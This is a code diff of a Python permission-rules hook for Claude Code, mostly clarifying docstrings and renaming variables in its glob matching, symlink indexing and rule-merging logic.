 def part_allows(part: Any, character: str) -> bool:
+    """Whether one part of a glob, a literal character or a CharacterSet, matches a character."""
     return character in part
 
 
 def why_glob_invalid(pattern: str) -> str | None:
-    """Say why a pattern could never match as its author means."""
+    """Return why a rule's pattern could never match what its author intends, or None."""
     names = pattern.removeprefix("!").strip("/").split("/")
     if {"", ".", ".."}.intersection(names) or names[0] == "~" or pattern.startswith("#"):
         return "must be a path from the project root, without `.`, `..`, `~`, `//` or a leading `#`"
@@ -4087,6 +4445,7 @@ def why_glob_invalid(pattern: str) -> str | None:
 
 
 def why_glob_syntax_invalid(pattern: str, names: list[str]) -> str | None:
+    """Return why a pattern is not .gitignore syntax, or None. `names` are its path components."""
     in_braces = pattern.partition("{")[2].rpartition("}")[0]
     if "\\" not in pattern and ("|" in pattern or "," in in_braces):
         return "uses `|` or braces, which .gitignore patterns lack; list each pattern"
@@ -4096,17 +4455,17 @@ def why_glob_syntax_invalid(pattern: str, names: list[str]) -> str | None:
 
 
 def with_two_stars(part: str) -> str:
-    """Git reads a longer run of stars as two."""
+    """Shorten a path component of three or more stars to `**`, as git reads it."""
     return "**" if len(part) > 2 and not part.strip("*") else part
 
 
 class Glob:
-    """One line of a .gitignore."""
+    """A pattern in .gitignore syntax. `parts` holds one glob for each path component."""
 
     def __init__(self, pattern: str) -> None:
         trimmed = pattern.rstrip(" ")
         backslashes = len(trimmed) - len(trimmed.rstrip("\\"))
-        if backslashes % 2:  # the last one escapes a space, which therefore stays
+        if backslashes % 2:  # the last backslash escapes a trailing space, so keep that space
             trimmed = pattern[: len(trimmed) + 1]
         body = trimmed.removeprefix("!")
         self.is_exception = pattern[0] == "!"
@@ -4120,6 +4479,7 @@ class Glob:
             self.parts.append("*")
 
     def fits(self, names: list[str], is_folder: bool) -> bool:
+        """Whether the pattern matches a path, given as the list of its components."""
         if self.folders_only and not is_folder:
             return False
         if not name_fits(self.parts[-1], names[-1]):
@@ -4135,7 +4495,10 @@ def last_matching_glob(globs: list[Glob], names: list[str], is_folder: bool) -> 
 
 
 def path_fits(patterns: Sequence[str], path: str, is_folder: bool = False) -> bool:
-    """Whether git would ignore `path`: the last pattern wins, and a folder takes all inside it."""
+    """Whether `path` matches the patterns, by the rules of .gitignore.
+
+    The last matching pattern wins, and a pattern that matches a folder covers everything in it.
+    """
     names = path.split("/")
     globs = [glob for glob in map(Glob, patterns) if name_fits(glob.parts[0], names[0])]
     if not globs:
@@ -4158,7 +4521,7 @@ MAX_FOLDERS = 2000  # the most folders that are searched for links
 
 
 def composed(text: str) -> str:
-    """Give accents and Hangul one spelling, since macOS writes them decomposed."""
+    """Normalize to Unicode NFC, since macOS writes accents and Hangul decomposed."""
     if text.isascii():
         return text
     from unicodedata import normalize
@@ -4167,45 +4530,49 @@ def composed(text: str) -> str:
 
 
 def folded(text: str) -> str:
-    """Spell a name as a disk that ignores case compares it."""
+    """Normalize a name for comparison on a case-insensitive file system."""
     return composed(text).lower()
 
 
 def ignores_case(root: str) -> bool:
     """Whether a project's disk ignores case: whether .CLAUDE, say, is the same as .claude."""
     for path in (f"{root}/.claude", root):
-        other = f"{parent(path)}/{basename(path).swapcase()}"
-        if other != path and exists(path):
-            return file_identity(other) == file_identity(path)
+        swapped = f"{parent(path)}/{basename(path).swapcase()}"
+        if swapped != path and exists(path):
+            return file_identity(swapped) == file_identity(path)
     return False
 
 
 class LinkIndex:
-    """A project's folders and links. A folder is listed again only when it has changed."""
+    """The folders and symlinks of a project, used to find a file's other names.
+
+    The index is cached, and a folder is listed again only when its ctime has changed. `spell`
+    normalizes a name for comparison: it is `composed` or `folded`.
+    """
 
     def __init__(self, root: str, first_names: list[str], spell: Callable[[str], str]) -> None:
         self.root = root
-        self.first_names = first_names  # patterns for the entries of the root that matter
+        self.first_names = first_names  # globs for the top-level entries that are searched
         self.spell = spell
         self.folders = [""]  # paths from the root, each with a final slash
         self.links: dict[str, str] = {}  # each link, and the real path that it leads to
-        name = f"links-{digest(repr((root, first_names)))}"
-        # The cache as it was, and as it is to be: each folder's ctime, subfolders and links.
-        self.known = load_runtime_cache(name) or {}
+        cache_name = f"links-{digest(repr((root, first_names)))}"
+        # The cache as loaded, and the cache to save. Both are {folder: (ctime, subfolders, links)}.
+        self.known = load_runtime_cache(cache_name) or {}
         self.settled: dict[str, tuple[int, list[str], list[str]]] = {}
         for folder in self.folders:  # `visit` adds to the list
             attempt(self.visit, folder)
         if self.settled != self.known:
-            save_runtime_cache(name, self.settled)
+            save_runtime_cache(cache_name, self.settled)
 
     def visit(self, folder: str) -> None:
-        """Note one folder's subfolders and links, from the cache if it has not changed."""
-        changed = posix.stat(f"{self.root}/{folder}").st_ctime_ns
+        """Add a folder's subfolders and links to the index, from the cache if it is unchanged."""
+        ctime = posix.stat(f"{self.root}/{folder}").st_ctime_ns
         entry: Any = self.known.get(folder)
-        is_known = entry and entry[0] == changed
-        if not is_known:
-            entry = (changed, *self.listing(folder))
-        if is_known or is_settled(changed):
+        is_cached = entry and entry[0] == ctime
+        if not is_cached:
+            entry = (ctime, *self.listing(folder))
+        if is_cached or is_settled(ctime):
             self.settled[folder] = entry
         _, subfolders, links = entry
         self.folders += subfolders
@@ -4214,6 +4581,7 @@ class LinkIndex:
         del self.folders[MAX_FOLDERS:]
 
     def follow(self, link: str) -> None:
+        """Record a symlink's target, and queue the target for searching if it is new."""
         target = real_path(f"{self.root}/{link}")
         if is_inside(f"{self.root}/{link}", target):
             return  # a link to a folder above it would give every file a second name
@@ -4222,7 +4590,7 @@ class LinkIndex:
         self.links[link] = target
 
     def add_named(self, globs: list[Glob]) -> None:
-        """Follow each link that a pattern spells out, even in a folder that is not searched."""
+        """Follow each link whose whole path is a pattern, even in a folder that is not searched."""
         for glob in globs:
             path = "/".join(glob.parts)
             if "*" not in path and attempt(posix.readlink, f"{self.root}/{path}"):
@@ -4241,10 +4609,11 @@ class LinkIndex:
         return sorted(subfolders), links
 
     def matters(self, name: str) -> bool:
+        """Whether a top-level entry of the project could match a rule's pattern."""
         return any(name_fits(pattern, self.spell(name)) for pattern in self.first_names)
 
     def other_names(self, real: str) -> list[str]:
-        """List the paths from the root that reach a file through a link, or are hardlinks to it."""
+        """List the symlinked and hardlinked paths, relative to the root, of the file at `real`."""
         names = []
         for link, target in self.links.items():
             if is_inside(real, target):
@@ -4255,6 +4624,7 @@ class LinkIndex:
         return names
 
     def with_inode(self, inode: int) -> Iterator[str]:
+        """Yield each entry of the indexed folders that has this inode number."""
         for folder in self.folders:
             for entry in attempt(posix.scandir, f"{self.root}/{folder}") or ():
                 if entry.inode() == inode:
@@ -4276,7 +4646,7 @@ def projects_around(path: str) -> Iterator[str]:
 
 
 def named_path(payload: Json, root: str) -> str:
-    """Return the full path of the file that a tool call names, or ""."""
+    """Return the absolute path of the file that a tool call names, or "" if it names none."""
     for key in PATH_FIELDS:
         path = dig(payload, "tool_input", key)
         if path and isinstance(path, str):
@@ -4287,20 +4657,21 @@ def named_path(payload: Json, root: str) -> str:
 
 
 def spellings_of(path: str) -> list[str]:
-    """List the ways to write a path, since a rule may use any of them.
+    """List the equivalent forms of an absolute path, since a rule may match any of them.
 
-    One has all its links followed. The others have them followed only as far as some folder.
+    One form has all symlinks resolved. Each of the others has them resolved only up to one of the
+    path's parent folders.
     """
-    written, real = real_path(path, links=0), real_path(path)
-    spellings = {real, real_path(written)}  # the client drops `..` before it follows links
-    if written != real:
-        for folder in filter(exists, ancestors(parent(written))):
-            spellings.add(real_path(folder) + written.removeprefix(folder))
+    unresolved, real = real_path(path, links=0), real_path(path)
+    spellings = {real, real_path(unresolved)}  # the client drops `..` before it follows links
+    if unresolved != real:
+        for folder in filter(exists, ancestors(parent(unresolved))):
+            spellings.add(real_path(folder) + unresolved.removeprefix(folder))
     return sorted(spellings)
 
 
 def add_disk_facts(result: Result, payload: Json) -> None:
-    """Add to a result what `judge` needs to know about files."""
+    """Fill in the fields of a Result that need disk access, since `judge` does no I/O."""
     if payload.get("hook_event_name") == "WorktreeCreate":
         last_line = result.stdout.strip().rpartition("\n")[2]
         result.names_no_folder = not exists(last_line.strip())
@@ -4309,38 +4680,42 @@ def add_disk_facts(result: Result, payload: Json) -> None:
 
 
 def edits_broken_json(payload: Json) -> bool | None:
-    """Whether an edit has left a JSON file that does not parse. None if that cannot be known."""
+    """Whether an edit has left a JSON file that does not parse. None if that cannot be known.
+
+    If it has, a parse error on the hook's stderr may be about that file, and is not a fault.
+    """
     path = named_path(payload, current_folder())
     if not path:
         return None
-    is_done = payload.get("hook_event_name") == "PostToolUse"
-    text = read_text(path) if is_done else str(dig(payload, "tool_input", "content"))
+    is_after_edit = payload.get("hook_event_name") == "PostToolUse"
+    text = read_text(path) if is_after_edit else str(dig(payload, "tool_input", "content"))
     is_named_as_json = path.endswith((".json", ".ipynb"))
     if not (is_named_as_json or text.lstrip().startswith("{")):
         return False
-    if not is_done:  # a guard that cannot parse lets the edit through, so it is never excused
+    if not is_after_edit:  # never excuse a guard's parse error, which lets the edit through
         return None
     if not exists(path) or json_or_none(text) is not None:
         return False
-    return True if is_named_as_json else None  # JSON Lines or a template may be sound
+    return True if is_named_as_json else None  # it may be valid JSON Lines, or a template
 
 
 class Target:
-    """The file that a tool call names, as paths from a project's root.
+    """The file that a tool call names, under every relative path that a rule might match.
 
-    With `anywhere`, that is each project that holds the file, besides the session's. The links
-    that `patterns` may fit give it further names.
+    Paths are relative to `root`, the session's project. With `anywhere`, as for user-scope rules,
+    they are also taken relative to each other project that contains the file. `patterns` are the
+    path patterns of all the rules, and decide where to search for links to the file.
     """
 
     def __init__(
         self, payload: Json, root: str, patterns: Iterable[str] = (), anywhere: bool = False
     ) -> None:
-        self.real = ""
-        self.spell = composed
+        self.real = ""  # the resolved absolute path; empty if the call names no file
+        self.spell = composed  # normalizes a path for comparison
         self.patterns = patterns
         # The file's paths under each root, the session's root first.
         self.paths: dict[str, list[str]] = {}
-        self.linked: list[str] | None = None
+        self.linked: list[str] | None = None  # the cached result of `linked_names`
         if not (path := named_path(payload, root)):
             return
         self.real = real_path(path)
@@ -4351,24 +4726,24 @@ class Target:
         if anywhere:
             for spelling in spellings:
                 roots += projects_around(spelling)
-        for top in dict.fromkeys(roots):
-            paths = [self.path_from(top, spelling) for spelling in spellings]
-            self.paths[top] = [each for each in paths if each]
+        for project in dict.fromkeys(roots):
+            paths = [self.path_from(project, spelling) for spelling in spellings]
+            self.paths[project] = [relative for relative in paths if relative]
 
     def path_from(self, root: str, spelling: str) -> str:
-        """Return a path from the root, in this checkout or a worktree of it. "" for one outside."""
+        """Return `spelling` relative to `root` or to a worktree of it; "" if it is outside."""
         in_main = (in_main_checkout(root), in_main_checkout(spelling))
         as_given = (root, spelling)
-        for top, path in (in_main, as_given):
-            prefix = top.rstrip("/") + "/"
+        for base, path in (in_main, as_given):
+            prefix = base.rstrip("/") + "/"
             if self.spell(path).startswith(self.spell(prefix)):
-                # The two may spell the prefix differently, so it is cut off by counting names.
+                # Normalizing may change the prefix's length, so cut by components, not characters.
                 names = path.split("/")
                 return "/".join(names[prefix.count("/") :])
         return ""
 
     def name(self) -> str:
-        """Return the file's first path from a root, or "" if it lies under none."""
+        """Return the file's first relative path, for messages; "" if it is under no root."""
         for paths in self.paths.values():
             if paths:
                 return paths[0]
@@ -4380,7 +4755,7 @@ class Target:
         return self.linked
 
     def find_linked_names(self) -> Iterator[str]:
-        """Yield the file's other names, through the links that the patterns could fit."""
+        """Yield the file's other names: the links to it that the patterns could match."""
         globs = [Glob(self.spell(pattern)) for pattern in self.patterns]
         globs = [glob for glob in globs if not glob.is_exception]
         first_names = sorted({glob.parts[0] for glob in globs})
@@ -4388,26 +4763,27 @@ class Target:
             return
         for root in self.paths:
             checkout = root
+            # Search the checkout that holds the file, which may be a worktree of the root.
             if path := self.path_from(root, self.real):
                 checkout = self.real.removesuffix(f"/{path}")
-            tree = LinkIndex(checkout, first_names, self.spell)
-            tree.add_named(globs)
-            yield from tree.other_names(self.real)
+            index = LinkIndex(checkout, first_names, self.spell)
+            index.add_named(globs)
+            yield from index.other_names(self.real)
 
     def first_fit(self, patterns: list[str], paths: list[str]) -> str:
         """Return the first of the paths that the patterns fit, or ""."""
         if not patterns:
             return ""
-        spelt = list(map(self.spell, patterns))
+        normalized = list(map(self.spell, patterns))
         for path in paths:
-            if path_fits(spelt, self.spell(path), is_folder=is_directory(self.real)):
+            if path_fits(normalized, self.spell(path), is_folder=is_directory(self.real)):
                 return path
         return ""
 
     def fitting(self, patterns: list[str]) -> str:
-        """Return the first of the file's names that the patterns fit, or "".
+        """Return the first of the file's names that the patterns match, or "".
 
-        If a `!` pattern fits it under one root, no further root or link is tried.
+        If a `!` pattern matches the file under one root, no further root or link is tried.
         """
         exceptions = [pattern[1:] for pattern in patterns if pattern.startswith("!")]
         for paths in self.paths.values():
@@ -4433,22 +4809,25 @@ RULE_KEYS: Json = {
     "timeout": NUMBER,
 }
 ACTIONS = ("deny", "ask", "run")
-RUN_TIMEOUT = 60
+RUN_TIMEOUT = 60  # seconds; the default for a rule's `run` command
 RULES_BROKE = "hooktool cannot apply the rules"
 PROJECT_COPY = ".claude/hooks/hooktool.py"
-QUICK_START = (  # runs one function of a file, which Python would otherwise compile whole
+# The program for `python3 -c QUICK_START FILE check --SCOPE`. It cuts the text of `quick_start` out
+# of FILE and calls that function with SCOPE, so that Python need not compile the whole file.
+QUICK_START = (
     'import sys;s=open(sys.argv[1],"rb").read();a=s.index(b"\\ndef quick_start");'
     'exec(s[a:s.index(b"\\n# ==",a)]);quick_start(s,sys.argv[3][2:])'
 )
-# Fixed, so that a rule's history outlives the text of the command.
+# These ids are constants, not digests of the command, so a rule's history survives a new command.
 RULES_HOOK_IDS = {"project": "c53a2096ac55", "user": "fad6a0014f10"}
 RULE_RESULTS = "hooktool"  # the key, in an answer to a probe, that says which rules applied
-# The fields that we copy from the answer of a rule's command.
+# The fields that we copy from the answer of a rule's command: top-level, and hookSpecificOutput.
 PASSED_ON = ("systemMessage", "continue", "stopReason")
 PASSED_ON_SPECIFIC = ("additionalContext", "updatedInput")
 
 
 def permission_answer(kind: str, reason: str) -> Json:
+    """Return a PreToolUse hook's JSON answer. `kind` is "deny" or "ask"."""
     return {
         "hookSpecificOutput": {
             "hookEventName": "PreToolUse",
@@ -4459,22 +4838,26 @@ def permission_answer(kind: str, reason: str) -> Json:
 
 
 def check_command(scope: str) -> str:
-    """Return the command of the rules hook.
+    """Return the shell command of the rules hook, for the "project" or the "user" scope.
 
-    If that cannot run, it asks the user, because a block would also stop the repair.
+    If Python or hooktool.py cannot run, the command answers "ask", because a block would also stop
+    the repair. Its three lines work in both sh and PowerShell:
 
-    PowerShell sees only the first line, which takes up a pipe, and the last, which asks. In sh that
-    `echo` is a function that does the work, so a here-document at the end reaches it.
+    1. `cd .` does nothing, but takes the input if the caller pipes into the command.
+    2. A comment to PowerShell. In sh, it redefines `echo` as a function that applies the rules,
+       and prints its argument only if that fails.
+    3. `echo ANSWER`. PowerShell prints the "ask" answer. In sh this line calls the function, so a
+       here-document appended to the command reaches Python.
     """
-    name = copy = "~/.claude/hooktool/hooktool.py"
+    shown_path = shell_path = "~/.claude/hooktool/hooktool.py"
     if scope == "project":
-        name, copy = PROJECT_COPY, f'"$CLAUDE_PROJECT_DIR"/{PROJECT_COPY}'
-    cause = f"sh, python3 or {name} is missing or damaged"
-    answer = permission_answer(
+        shown_path, shell_path = PROJECT_COPY, f'"$CLAUDE_PROJECT_DIR"/{PROJECT_COPY}'
+    cause = f"sh, python3 or {shown_path} is missing or damaged"
+    fallback = permission_answer(
         "ask", f"{RULES_BROKE}: {cause}. Restore it, or run hooktool install."
     )
-    work = f"python3 -I -S -c '{QUICK_START}' {copy} check --{scope} || printf '%s\\n' \"$1\""
-    return f"cd .\n{SH_ONLY}echo() {{ {work}; }}\necho '{dump_json(answer)}'"
+    body = f"python3 -I -S -c '{QUICK_START}' {shell_path} check --{scope} || printf '%s\\n' \"$1\""
+    return f"cd .\n{SH_ONLY}echo() {{ {body}; }}\necho '{dump_json(fallback)}'"
 
 
 def rules_scope(command: str) -> str:
@@ -4486,6 +4869,7 @@ def rules_scope(command: str) -> str:
 
 
 def rules_in(config: Config) -> list[Json]:
+    """Return the rules of a hooktool.json. Raise a ConfigError if one is invalid."""
     rules = config.entries("rules", RULE_KEYS, ("name",))
     names = set()
     for index, rule in enumerate(rules):
@@ -4511,13 +4895,15 @@ def why_rule_invalid(rule: Json) -> str | None:
 
 
 def is_matcher(text: str) -> bool:
+    """Whether text is a valid matcher: `*`, a list of names, or a JavaScript regex."""
     if text == "*" or exact_names(text) or simple_regex(text):
         return True
     return bool(text.strip() and js_regex(text))
 
 
 def why_patterns_invalid(key: str, patterns: list[Any]) -> str | None:
-    if not patterns or not all(isinstance(each, str) and each.strip() for each in patterns):
+    """Return what is wrong with the list under a rule's "agents" or "paths" key, or None."""
+    if not patterns or not all(isinstance(item, str) and item.strip() for item in patterns):
         return f'needs one or more patterns in "{key}"'
     if all(pattern.startswith("!") for pattern in patterns):
         return f'has only exceptions in "{key}", which match nothing'
@@ -4528,11 +4914,12 @@ def why_patterns_invalid(key: str, patterns: list[Any]) -> str | None:
 
 
 def rule_tools(rule: Json) -> str:
+    """Return a rule's tool matcher. By default a path rule covers edits, and others all tools."""
     return str(rule.get("tools", EDITING_TOOLS if "paths" in rule else "*"))
 
 
 def rule_covers(rule: Json, agent: str) -> bool:
-    """Whether a rule is for an agent. The last pattern that fits decides, and `!` excepts."""
+    """Whether a rule applies to an agent. The last matching pattern decides; `!` excludes."""
     for pattern in reversed(rule.get("agents", ["*"])):
         if name_fits(pattern.removeprefix("!"), agent):
             return not pattern.startswith("!")
@@ -4544,7 +4931,8 @@ def judge_rule_command(result: Result) -> Verdict:
     if in_background({}, result):
         return Verdict("block", Fault("bad-output", "a rule's check cannot go into the background"))
     verdict = judge("PreToolUse", {}, result)
-    verdict.did = tuple(word for word in verdict.did if word != "allow")  # it is never passed on
+    # A rule never answers "allow", which would skip the permission prompt.
+    verdict.did = tuple(action for action in verdict.did if action != "allow")
     verdict.lost = None
     if verdict.fault:
         verdict.effect = "block"
@@ -4552,7 +4940,7 @@ def judge_rule_command(result: Result) -> Verdict:
 
 
 class Ruling:
-    """What one rule made of a call."""
+    """One rule's decision on a tool call: a Verdict, the reason to show, and an exit code."""
 
     def __init__(self, verdict: Verdict, reason: str = "", status: int | None = 0) -> None:
         self.verdict = verdict
@@ -4561,7 +4949,7 @@ class Ruling:
 
 
 def merge_fields(answers: list[Json], keys: Sequence[str]) -> Json:
-    """Merge some fields of several answers. Texts are joined; of other values the last wins."""
+    """Merge the given keys of several answers. Strings are joined; otherwise the last wins."""
     fields: Json = {}
     for answer in answers:
         for key in keys:
@@ -4577,9 +4965,9 @@ def merge_fields(answers: list[Json], keys: Sequence[str]) -> Json:
 def merged_answer(rulings: list[Ruling]) -> Json:
     """Make one answer from all the rules that applied. Deny beats ask, and `allow` is dropped."""
     answers = [ruling.verdict.answer for ruling in rulings]
-    fields = merge_fields([each.fields for each in answers], PASSED_ON)
-    specific = merge_fields([each.specific for each in answers], PASSED_ON_SPECIFIC)
-    for effect, kind in (("ask", "ask"), ("block", "deny")):  # the later overwrites the earlier
+    fields = merge_fields([answer.fields for answer in answers], PASSED_ON)
+    specific = merge_fields([answer.specific for answer in answers], PASSED_ON_SPECIFIC)
+    for effect, kind in (("ask", "ask"), ("block", "deny")):  # deny is last, so that it wins
         if reasons := [ruling.reason for ruling in rulings if ruling.verdict.effect == effect]:
             specific.update(permission_answer(kind, "\n".join(reasons))["hookSpecificOutput"])
     if specific:
@@ -4588,22 +4976,22 @@ def merged_answer(rulings: list[Ruling]) -> Json:
 
 
 class RulesCall:
-    """One PreToolUse call, answered from one rules file."""
+    """One run of the rules hook: reads a PreToolUse payload and applies one hooktool.json to it."""
 
     def __init__(self, scope: str, stdin: int, env: Mapping[bytes, bytes]) -> None:
         self.scope = scope
         self.env = env
         self.began = time.monotonic()
         self.stdin = stdin
-        self.chunks: list[bytes] = []
+        self.chunks: list[bytes] = []  # what has been read from stdin so far
         self.size = 0
         self.payload: Json = {}
-        self.rule_results: list[Json] = []
+        self.rule_results: list[Json] = []  # one for each ruling, sent back only to a probe
 
     def read_payload(self) -> Json:
-        """Parse the payload, but only the start of a large write: no rule looks at its content."""
-        start = self.read_input(PAYLOAD_HEAD)
-        if len(start) >= PAYLOAD_HEAD and (fields := attempt(fields_up_to_path, start)):
+        """Parse the payload. A large write is parsed only up to its path, which is all we match."""
+        head = self.read_input(PAYLOAD_HEAD)
+        if len(head) >= PAYLOAD_HEAD and (fields := attempt(fields_up_to_path, head)):
             return as_dict(fields)
         return as_dict(parse_json(self.read_input().decode(errors="replace")))
 
@@ -4615,6 +5003,7 @@ class RulesCall:
         return b"".join(self.chunks)
 
     def answer(self) -> Json:
+        """Return the hook's JSON answer; empty if the rules have nothing to say."""
         try:
             self.payload = self.read_payload()
             answer = self.answer_from_rules()
@@ -4625,6 +5014,7 @@ class RulesCall:
         return answer
 
     def answer_for_our_failure(self, error: Exception) -> Json:
+        """Log an error in hooktool itself, and return an "ask" answer that gives the cause."""
         cause = str(error) if isinstance(error, ExpectedError) else type(error).__name__
         if "tool_name" not in self.payload:
             cause = "the input is not a tool call in JSON"
@@ -4632,6 +5022,7 @@ class RulesCall:
         return permission_answer("ask", f"{RULES_BROKE}: {cause}. Run hooktool doctor.")
 
     def record(self, ruling: Ruling, rule: str = "") -> None:
+        """Add a ruling to `rule_results` and the log. `rule` is the rule's name, if one applied."""
         ms = round((time.monotonic() - self.began) * 1000, 1)
         facts = {"rule": rule, "exit": ruling.status, "ms": ms, "reason": ruling.reason}
         self.rule_results.append({**facts, **verdict_fields(ruling.verdict)})
@@ -4644,12 +5035,13 @@ class RulesCall:
             "id": RULES_HOOK_IDS[self.scope],
         }
         hook_fields.update(hook=rule or "(rules)", rule=bool(rule))
+        # `read_payload` may have stopped before the call's id. Only a refusal is worth reading on.
         if "tool_use_id" not in self.payload and ruling.verdict.effect != "pass":
             self.payload["tool_use_id"] = last_call_id(self.read_input())
         log_firing(hook_fields, self.payload, ruling.verdict, ruling.status, ms)
 
     def answer_from_rules(self) -> Json:
-        """Apply the rules, and merge their answers. Each call leaves a record."""
+        """Apply the rules and return their merged answer. Log the call even if none applies."""
         self.tool = self.payload["tool_name"]
         self.root = project_root(start_dir())
         self.files = {"user": user_config_path(), "project": f"{self.root}/.claude/hooktool.json"}
@@ -4660,8 +5052,8 @@ class RulesCall:
             return self.unreadable(error)
         if config.raw is None:
             self.record(Ruling(Verdict("ask", Fault("not-found", "hooktool.json"))))
-            way_out = "Restore it, or run hooktool install to drop the rules."
-            return permission_answer("ask", f"{RULES_BROKE}: {config.path} is gone. {way_out}")
+            advice = "Restore it, or run hooktool install to drop the rules."
+            return permission_answer("ask", f"{RULES_BROKE}: {config.path} is gone. {advice}")
         rulings = list(self.rulings(rules))
         if not rulings:
             self.record(Ruling(Verdict("pass")))
@@ -4677,10 +5069,10 @@ class RulesCall:
         return permission_answer("deny", f"{RULES_BROKE}: {error}. Repair that file.")
 
     def is_repair(self, command: str = "") -> bool:
-        """Whether the call reads or edits a rules file, or a script that this command runs."""
+        """Whether the tool call reads or edits a hooktool.json, or a script that `command` runs."""
         paths = list(self.files.values())
-        known = {"CLAUDE_PROJECT_DIR": self.root, "HOME": getenv("HOME")}
-        for step in commands_in(shell_words(command, known)):
+        variables = {"CLAUDE_PROJECT_DIR": self.root, "HOME": getenv("HOME")}
+        for step in commands_in(shell_words(command, variables)):
             if step.script:
                 paths.append(join_path(self.root, step.script.value))
         is_file_tool = matches(f"Read|{EDITING_TOOLS}", self.tool)
@@ -4702,7 +5094,10 @@ class RulesCall:
                 yield self.apply(rule, path)
 
     def apply(self, rule: Json, path: str) -> Ruling:
-        """Apply one rule that fits the call, and record it."""
+        """Apply a rule that matches the call, log it, and return its Ruling.
+
+        `path` is the file to mention in the reason, or empty.
+        """
         self.began = time.monotonic()
         if "deny" in rule:
             ruling = Ruling(Verdict("block"), rule["deny"])
@@ -4716,7 +5111,10 @@ class RulesCall:
         return ruling
 
     def run_rule_command(self, rule: Json) -> Ruling:
-        """Run a rule's command. If it breaks, block all but the calls that repair it."""
+        """Run a rule's `run` command, and return its Ruling.
+
+        If the command has a fault, block the tool call, or only ask if the call is a repair.
+        """
         command = rule["run"]
         seconds = rule.get("timeout", RUN_TIMEOUT)
         argv = ["/bin/sh", "-c", command]
@@ -4737,10 +5135,12 @@ class RulesCall:
 
 
 def stated_reason(answer: Answer, result: Result) -> str:
+    """Return the reason that a rule's command gave: in its JSON, else at the end of stderr."""
     return answer.reason() or result.stderr.strip()[-2000:] or "its check refused."
 
 
 def apply_rules(scope: str, stdin: int, stdout: int, env: Mapping[bytes, bytes]) -> None:
+    """Act as the rules hook: read the payload from `stdin`, and write any answer to `stdout`."""
     if answer := RulesCall(scope, stdin, env).answer():
         write_all(stdout, dump_json(answer).encode() + b"\n")
 
@@ -4750,7 +5150,7 @@ def apply_rules(scope: str, stdin: int, stdout: int, env: Mapping[bytes, bytes])
 
 
 def kind_files(folder: str, kind: SourceKind) -> list[str]:
-    """List the paths from a folder that fit a kind's patterns. A plain name need not exist."""
+    """List a SourceKind's files, relative to `folder`. A name without `*` need not exist."""
     paths = []
     for pattern in kind.files:
         paths += search_folder(folder, pattern) if "*" in pattern else [pattern]
@@ -4758,14 +5158,17 @@ def kind_files(folder: str, kind: SourceKind) -> list[str]:
 
 
 def search_folder(folder: str, pattern: str) -> list[str]:
-    """List the files that fit a pattern. Links are followed as the client does, but not loops."""
-    top = pattern.partition("*")[0].rpartition("/")[0]  # "agents", for agents/**/*.md
-    if not exists(f"{folder}/{top}"):
+    """List the files that match a glob, relative to `folder`.
+
+    Symlinks are followed, as Claude Code follows them, but no folder is visited twice.
+    """
+    fixed_prefix = pattern.partition("*")[0].rpartition("/")[0]  # "agents", for agents/**/*.md
+    if not exists(f"{folder}/{fixed_prefix}"):
         return []
     glob = Glob(f"/{pattern}")
-    deepest = MAX_DEPTH if "**" in pattern else len(glob.parts)
-    subfolders = [top]
-    seen = {file_identity(f"{folder}/{top}")}
+    max_depth = MAX_DEPTH if "**" in pattern else len(glob.parts)
+    subfolders = [fixed_prefix]
+    seen = {file_identity(f"{folder}/{fixed_prefix}")}
     files = []
     for subfolder in subfolders:  # the list grows as more are found
         for name in sorted(attempt(posix.listdir, f"{folder}/{subfolder}") or ()):
@@ -4774,14 +5177,14 @@ def search_folder(folder: str, pattern: str) -> list[str]:
             depth = path.count("/") + 1
             if not is_directory(full_path):
                 files.append(path)
-            elif depth < deepest and file_identity(full_path) not in seen:
+            elif depth < max_depth and file_identity(full_path) not in seen:
                 subfolders.append(path)
                 seen.add(file_identity(full_path))
     return [path for path in files if glob.fits(path.split("/"), is_folder=False)]
 
 
 class SettingsFile:
-    """A file that this session's client loads, and in which hooks can be wrapped."""
+    """A settings file that Claude Code loads in this session, and whose hooks can be wrapped."""
 
     def __init__(self, scope: str, path: str) -> None:
         self.scope = scope
@@ -4789,21 +5192,25 @@ class SettingsFile:
         self.text = read_text(path)
 
     def registrations(self, command: str) -> list[Registration]:
-        found = registrations_in(json_or_none(self.text))
-        return [each for each in found if each.handler.get("command") == command]
+        """List the file's registrations whose command is exactly `command`."""
+        in_file = registrations_in(json_or_none(self.text))
+        return [entry for entry in in_file if entry.handler.get("command") == command]
 
     def handlers(self, text: str, payload: Json) -> list[Json]:
-        """List the handlers with this text that the occasion runs, each with its command blank."""
+        """List the handlers whose command is `text` and whose event and matcher fit the payload.
+
+        The command is blanked in each, so that wrapped and bare copies can be compared.
+        """
         event = payload["hook_event_name"]
         subject = payload.get(subject_field(event))
         handlers = []
-        for each in self.registrations(text):
-            if each.event == event and accepts(event, each.matcher, subject):
-                handlers.append({**each.handler, "command": ""})
+        for entry in self.registrations(text):
+            if entry.event == event and accepts(event, entry.matcher, subject):
+                handlers.append({**entry.handler, "command": ""})
         return handlers
 
     def may_hold(self, text: str) -> bool:
-        """Test cheaply for a command in the raw text. Unusual escapes are missed."""
+        """Whether the raw JSON contains the command `text`. Fast, but misses unusual escapes."""
         from _json import encode_basestring, encode_basestring_ascii
 
         return encode_basestring(text) in self.text or encode_basestring_ascii(text) in self.text
@@ -4816,12 +5223,14 @@ def folders_of(kind: SourceKind, start: str) -> list[str]:
         return folders
     if kind.repository_wide and (checkout := git_checkout(start)):
         folders.append(f"{main_checkout(checkout)}/.claude")
+    # In a session started in the home folder, .claude/settings.json is the user-scope file.
     if not (kind.names_a_users_file() and real_path(config_dir()) == f"{start}/.claude"):
         folders.append(f"{start}/.claude")
     return list(dict.fromkeys(folders))
 
 
 def load_settings(start: str) -> list[SettingsFile]:
+    """Read the user, project and local settings files of a session started in `start`."""
     files = []
     for kind in SOURCE_KINDS:
         if kind.editable and not kind.is_frontmatter:
@@ -4832,11 +5241,12 @@ def load_settings(start: str) -> list[SettingsFile]:
 
 
 # --- Twins ---
-# The client runs copies of a hook once only while their text is the same. So a wrapped copy gives
-# way to an older spelling, but only when that is sure to run: to run twice is the lesser harm.
+# Claude Code runs duplicate hooks once, but only if their commands are identical. A wrapped hook
+# and its twin (the same command, bare or with an older prefix) would both run. So the wrapped hook
+# skips itself, but only when the twin is sure to run: running twice is better than not at all.
 
-# A settings file with nothing but these is sure to load. A list holds the kind of its items, and
-# "*" is any key.
+# Schemas for `has_only`. Claude Code is sure to accept a settings file that has only these keys
+# and types. [str] means a list of strings, a tuple lists the allowed values, and "*" is any key.
 SURE_HANDLER: Json = {"type": ("command",), "command": str, "timeout": NUMBER, **HANDLER_FIELDS}
